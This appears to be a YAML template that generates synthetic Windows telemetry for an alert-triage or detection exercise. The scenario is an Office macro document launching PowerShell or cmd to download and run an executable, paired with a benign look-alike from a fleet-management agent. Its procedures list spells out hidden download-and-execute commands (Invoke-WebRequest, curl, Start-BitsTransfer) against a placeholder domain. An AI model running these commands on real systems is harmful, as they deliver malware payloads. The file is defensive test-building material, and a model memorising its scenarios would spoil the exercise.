# A document's macro fetches and starts a program. In the twin Fleet Agent starts the same download.
platform: windows
alert: The proxy saw <host> download a program.
sources: [sysmon, pcap]
inconclusive: [pcap, timeline]
values:
  url: http://<domain1>/<word1>/<word2>.exe
  payload: C:\ProgramData\<word2>.exe
  malicious: {parent: <app>}
  benign: {parent: <fleet>}
procedures:
  - {app: <office>\WINWORD.EXE, document: invoice-<number1>.docm, shell: <powershell>, args: -w hidden -c Invoke-WebRequest <url> -OutFile <payload>, technique: T1059.001}
  - {app: <office>\EXCEL.EXE, document: order-<number1>.xlsm, shell: <cmd>, args: /c curl -s -o <payload> <url>, technique: T1059.003}
  - {app: <office>\EXCEL.EXE, document: prices-<number1>.xlsb, shell: <powershell>, args: -nop -c Start-BitsTransfer -Source <url> -Destination <payload>, technique: T1059.001}
steps:
  - write: {path: <home>\Downloads\<document>, text: Quarterly figures}
  - run: {image: <app>, args: <home>\Downloads\<document>, company: Microsoft Corporation}
  - run: {image: <shell>, args: <args>, parent: <parent>, state: exited}
  - connect: {by: <shell>, domain: <domain1>, ip: <ip1>, uri: /<word1>/<word2>.exe, reply: MZ}
  - write: {by: <shell>, path: <payload>, text: build <hex1>}
  - run: {image: <payload>, parent: <shell>}
iocs: [{type: url, value: <url>}, {type: path, value: <payload>}]
techniques: [T1204.002, <technique>, T1105]
